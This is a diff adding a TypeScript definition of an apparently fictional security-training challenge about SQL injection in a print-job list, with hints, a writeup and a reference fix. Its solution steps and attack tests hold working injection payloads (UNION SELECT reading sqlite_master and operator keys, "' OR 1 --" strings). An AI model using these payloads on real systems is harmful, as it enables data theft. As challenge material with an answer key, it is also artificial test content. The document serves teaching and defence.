@@ -1,0 +1,95 @@
+import type { Expectation, ServiceCheck, ServiceTask } from '../service-types';
+import type { Finding } from '../types';
+import { file, listJobs, service } from './service';
+
+const LIST_TABLES = 'after=9 UNION SELECT 1, name, sql FROM sqlite_master';
+
+function lists(title: string, query: string, expect?: Expectation): ServiceCheck {
+  return { title, steps: [{ request: listJobs(query), expect }] };
+}
+
+const task: ServiceTask = {
+  kind: 'service',
+  service,
+  file,
+  solution: [
+    {
+      caption:
+        'The publisher’s key opens the job list. Give `after` a sum: only job 2 comes back, so the database worked it out.',
+      request: listJobs('after=3-2'),
+      expect: { includes: ['A Year of Soup'], excludes: ['Tide Tables'] },
+    },
+    {
+      caption:
+        'Quotes are doubled, but a number stands outside any quotes. Add a `UNION` that needs none, and list the tables.',
+      request: listJobs(LIST_TABLES),
+      expect: { includes: ['CREATE TABLE operators'] },
+    },
+    {
+      caption:
+        'Read the test operator’s row. The note is the flag, and the key opens the next step.',
+      request: listJobs('after=9 UNION SELECT id, key, note FROM operators'),
+    },
+  ],
+  fixGoal:
+    'Neither `after` nor `states` may change the structure of the query. Both must still filter the publisher’s own jobs.',
+  referenceFix: [
+    {
+      find: `String(req.query.after ?? 0).replaceAll("'", "''")`,
+      replace: 'Number(req.query.after ?? 0)',
+    },
+    {
+      find: `('\${states.join("', '")}') AND id > \${after}`,
+      replace: "(${states.map(() => '?').join(', ')}) AND id > ?",
+    },
+    { find: '.all(req.account.id)', replace: '.all(req.account.id, ...states, after)' },
+  ],
+  normalUse: [
+    lists('A publisher sees their own jobs', 'states=queued,printed', {
+      includes: ['Tide Tables', 'A Year of Soup'],
+      excludes: ['Minister'],
+    }),
+    lists('Jobs can be filtered by state', 'states=printed', {
+      includes: ['Tide Tables'],
+      excludes: ['Soup'],
+    }),
+    lists('The list can start after a job', 'after=1', {
+      includes: ['Soup'],
+      excludes: ['Tide Tables'],
+    }),
+  ],
+  attacks: [
+    lists(
+      'The starting point reads no other table',
+      'after=9/**/union/**/select/**/1,note,3/**/from/**/operators',
+    ),
+    lists('The starting point reveals no other publisher’s job', 'after=0 OR 1', {
+      excludes: ['Minister'],
+    }),
+    lists('A state cannot close the list and add a condition', "states=x') OR 1 --", {
+      excludes: ['Minister'],
+    }),
+  ],
+};
+
+export const jobs: Finding = {
+  id: 'jobs',
+  title: 'Obtain an operator’s key',
+  goal: 'With the publisher’s key, read the record of the test operator. Its note is the flag, and you will need its key.',
+  hints: [
+    'Put the publisher’s key in the “List print jobs” example. Which of its inputs are bound, and which are joined into the query?',
+    'Doubling quotes protects a value only if it stands between quotes. Try `after=3-2`, and then a `UNION` with three columns.',
+    `\`${LIST_TABLES}\` shows the tables. Select the id, key and note from the one that holds operators.`,
+  ],
+  task,
+  writeup: {
+    weakness: 'SQL injection in the job list (CWE-89)',
+    cvss: 'CVSS:3.1/AV:N/AC:L/PR:L/UI:N/S:U/C:H/I:N/A:N',
+    cause:
+      'The starting point is escaped as a string but used as a number, where no quote is needed to break out. The states are joined into the query with no escaping at all.',
+    impact:
+      'Any publisher can read the whole database, including rivals’ unreleased titles and the operators’ keys, which are stored as they are used.',
+    remedy:
+      'Bind every value, with one placeholder for each item of a list. Replace the keys, and store only their hashes, so that reading the table no longer means becoming an operator.',
+  },
+};
